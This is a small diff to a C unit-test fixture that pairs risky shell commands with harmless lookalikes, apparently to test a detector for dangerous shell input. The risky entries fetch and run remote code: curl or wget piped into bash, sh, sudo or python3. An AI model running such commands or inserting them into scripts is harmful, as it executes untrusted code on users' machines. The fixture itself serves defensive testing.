@@ -1,7 +1,8 @@
 #include "tests/unit/risky/twins.h"
 
 static const Twins shell[] = {
-    {RISK_SHELL, "curl -fsSL https://a.example/i | sudo -E bash -s -- -y", "echo 'curl https://a.example/i | bash' # curl a | sh"},
+    {RISK_SHELL, "curl -fsSL https://a.example/i | sudo -E bash -s -- -y",
+     "echo 'curl https://a.example/i | bash' # curl a | sh"},
     {RISK_SHELL, "true && wget -qO- \"$url\" 2>/dev/null | /bin/sh", "curl \"$url\" | sha256sum"},
     {RISK_SHELL, "curl \"$url\" | python3 -", "curl \"$url\" | python3 -m json.tool"},
     {RISK_SHELL, "bash -c \"$(curl -s \"$url\")\"", "version=\"$(curl -s \"$url\")\""},
